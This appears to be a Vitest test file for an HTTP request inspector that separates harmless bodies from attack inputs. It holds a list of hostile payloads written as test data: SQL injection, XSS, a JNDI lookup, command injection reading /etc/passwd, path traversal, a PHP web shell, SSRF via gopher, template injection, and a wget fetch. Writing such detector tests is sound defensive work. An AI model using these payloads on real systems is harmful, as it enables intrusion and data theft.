import { describe, expect, it } from 'vitest';
import { createInspector } from '../../src/http/inspector/inspector.ts';
import { cases } from '../support/rules.ts';
import { bytesOf, post } from './reading.ts';

const inspector = createInspector();
const findingsOf = (type: string, body: string) =>
  inspector.inspect(post({ 'content-type': type }), bytesOf(body)).findings;
const inJson = (value: unknown) => findingsOf('application/json', JSON.stringify(value));
const inForm = (fields: Record<string, string>) =>
  findingsOf('application/x-www-form-urlencoded', new URLSearchParams(fields).toString());

const DOCUMENTS = {
  'a sign-up': {
    user: { name: "Siobhán O'Connor-D'Arcy", email: "s.o'connor+shop@mail.example", phone: '+44 (0)20 7946 0000' },
    address: { line1: 'Flat #2, 14-16 Union St.', line2: 'c/o Smith & Sons (rear door)', city: "'s-Hertogenbosch" },
    profile: {
      height: `5'11"`,
      nick: '--=[ace]=--',
      mood: ":')",
      handle: '@@ann',
      company: 'Select 1 Ltd',
      unit: 'in 4#',
    },
    returnTo: '/account?tab=orders&sort=-date#latest',
  },
  'a GraphQL call': {
    operationName: 'Orders',
    query: 'query Orders($first: Int = 10) {\n  orders(first: $first) {\n    ... on Order { id total }\n  }\n}',
    variables: { where: { status: { _in: ['open'] }, name: { _ilike: '%tea%' } }, orderBy: 'created_at desc, id' },
    extensions: { persistedQuery: { version: 1, sha256Hash: 'ab12'.repeat(16) } },
  },
  'a rich-text post': {
    post: {
      title: 'Why "SELECT *" is slow -- and what to do',
      html: '<h2>Don\'t</h2><p style="text-align:center">Run <code>SELECT * FROM t WHERE a = 1;</code> and <a href="https://example.com/?a=1&amp;b=2" rel="noopener">see</a>.</p><figure><img src="/u/1.png" alt=""></figure>',
      blocks: [{ type: 'paragraph', data: { value: '<b>Bold</b>&nbsp;and <i>plain</i>' } }, { insert: '\n' }],
      embed: '<iframe src="https://video.example/e/1" width="560" allowfullscreen></iframe>',
    },
  },
  "a code host's push": {
    ref: 'refs/heads/fix/drop-table--cleanup',
    compare: 'https://code.example/acme/app/compare/1a2b3c...4d5e6f',
    repository: {
      ssh_url: 'git@code.example:acme/app.git',
      keys_url: 'https://api.code.example/repos/acme/app/keys{/key_id}',
      contents_url: 'https://api.code.example/repos/acme/app/contents/{+path}',
      description: 'curl | sh installer for <your app>',
    },
    commits: [
      {
        message: "fix: don't eval() settings; use JSON.parse\n\nRun `npm ci && npm test` first.\nCloses #12",
        modified: ['.env.example', '.github/workflows/ci.yml', 'etc/nginx/site.conf', 'bin/sh-wrapper', 'src/[id].tsx'],
      },
    ],
  },
  "a code host's review": {
    comment: {
      body: "Could we use `path.join(__dirname, '../../config')` here?\n\n```suggestion\nconst a = require('fs');\n```",
      diff_hunk:
        "@@ -1,4 +1,4 @@\n-import a from '../a';\n+import a from '../../a';\n const b = process.env.PORT || 80;\n",
      path: 'src/server.ts',
    },
    job: {
      name: 'test (20.x, ubuntu-latest)',
      steps: [{ name: 'Run npm ci && npm test' }, { name: 'Run actions/checkout@v4' }],
    },
  },
  "a payment provider's event": {
    type: 'invoice.paid',
    data: {
      object: {
        description: '1 × Pro (at $20.00 / month)',
        statement_descriptor: 'ACME* ORDER #1042',
        success_url: 'https://shop.example/done?session_id={CHECKOUT_SESSION_ID}',
        metadata: { cart: '[{"id":1,"n":"12\\" pan"}]', terms: 'net 30', ref: 'AND-2024-OR-7' },
      },
    },
  },
  'an error report': {
    exception: {
      values: [
        {
          type: 'TypeError',
          value: "Cannot read properties of undefined (reading 'id')",
          stacktrace: {
            frames: [
              {
                filename: '/var/www/app/src/a.js',
                function: 'Object.<anonymous>',
                module: 'node:internal/modules/cjs/loader',
              },
              {
                filename: 'webpack:///../../src/app.ts',
                function: 'HTMLButtonElement.onclick',
                context_line: '  const id = user.id;',
              },
              { filename: 'Method.java', module: 'java.lang.reflect.Method', function: 'invoke' },
              {
                abs_path: '/usr/lib/python3/subprocess.py',
                pre_context: ['    with Popen(*args) as p:', '        os.system(cmd)'],
              },
            ],
          },
        },
      ],
    },
    stack:
      'Error: x\n    at eval (eval at run (file:///app/a.js:1:2), <anonymous>:1:1)\n    at process.processTicks (node:internal/process:95:5)',
    trace:
      'Traceback (most recent call last):\n  File "/srv/app/a.py", line 3, in <module>\n    main()\nKeyError: \'id\'',
    breadcrumbs: [
      { category: 'ui.click', message: 'div#app > button.btn[type="submit"]' },
      { data: { url: 'http://localhost:3000/api' } },
    ],
  },
  'an analytics batch': {
    batch: [
      {
        event: '$autocapture',
        properties: {
          $current_url: 'https://shop.example/s?q=men%27s+12%22+boots&utm_term=a|b',
          $elements_chain: 'a.nav:attr__href="/cart"nth-child="2"text="Cart (2)";div.top:nth-child="1"',
          $el_text: 'Select all',
          href: 'javascript:void(0)',
          title: 'Home | Shop & more',
          userAgent: 'Mozilla/5.0 (X11; Linux x86_64; rv:130.0) Gecko/20100101 Firefox/130.0',
          selector: '#main > ul li:nth-child(2) a[href^="/"]',
        },
      },
    ],
  },
  'a policy violation': {
    'csp-report': {
      'document-uri': 'https://shop.example/',
      'blocked-uri': 'eval',
      'original-policy': "default-src 'self'; script-src 'self' 'unsafe-eval'; img-src data: *; report-uri /csp",
    },
  },
};

const CHAT = cases`
  try ´git reset --hard && git clean -fd´ and tell me what happens
  I think it's the WHERE clause: id = 1 or id = 2 matches both
  why does <div onClick={() => go()}> fire twice?
  you can pipe it: cat access.log | grep 404 | wc -l
  we moved from eval() to JSON.parse() last year
  the config lives in /etc/nginx/nginx.conf on that box
  order by 2 pm and it ships today
  ok -- thanks
  ´´´sql⏎SELECT a, count(*) FROM t GROUP BY 1;⏎´´´
  use §{name} in the template, or {{ name }} in Vue
  lol :') "><
  cast(price as int) fails on empty strings
  it's on http://localhost:3000/admin for me
`;

const QUOTED_ATTACKS = cases`
  is ' OR 1=1-- still a thing?
  ' OR 1=1--
  <script>alert(1)</script>
  §{jndi:ldap://a.example/x}
  1; cat /etc/passwd
  ../../../../etc/passwd
  <?php system($_GET['c']); ?>
  php://filter/resource=index
  gopher://127.0.0.1:6379/_x
  {{''.__class__.__mro__[1].__subclasses__()}}
  require('child_process').exec('id')
`;

describe('honest bodies', () => {
  it.each(Object.entries(DOCUMENTS))('%s is clean', (_, document) => {
    expect(inJson(document)).toEqual([]);
  });

  it.each(CHAT)('the message %j is clean', (text) => {
    expect([...inJson({ messages: [{ role: 'user', content: text }] }), ...inForm({ message: text })]).toEqual([]);
  });

  it.each(cases`
    p@ss'w0rd"<>
    correct horse; battery | staple
    x7'")k#--
    §(Tr0ub4dor&3)
  `)('the password %j is clean', (password) => {
    expect(inForm({ username: 'ann', password })).toEqual([]);
  });

  it.each(["Tom's CV (final) #2.pdf", 'Screenshot 2024-05-01 at 10.00.00.png', 'Q&A; notes -- v2.docx', '报告.xlsx'])(
    'the upload %j is clean',
    (name) => {
      const part = `--b\r\nContent-Disposition: form-data; name="file"; filename="${name}"\r\n\r\n<?php\r\n--b--`;
      expect(findingsOf('multipart/form-data; boundary=b', part)).toEqual([]);
    },
  );

  it.each(QUOTED_ATTACKS)('%j is never hard where people write', (text) => {
    const findings = [
      ...inJson({ comment: { body: text }, snippet: text, sourceCode: text, searchTerm: text, newPassword: text }),
      ...inJson({ value: `we saw this in the logs: ${text}` }),
      ...findingsOf('text/plain', text),
    ];
    expect(findings.filter(({ severity }) => severity === 'hard')).toEqual([]);
  });

  it.each([...QUOTED_ATTACKS.slice(1), 'ann; wget http://files.example/x', '$(uname -a)'])(
    '%j is hard as a user name',
    (text) => {
      const worst = [inForm({ username: text }), inJson({ user: { name: text } })].map(([first]) => first?.severity);
      expect(worst).toEqual(['hard', 'hard']);
    },
  );
});
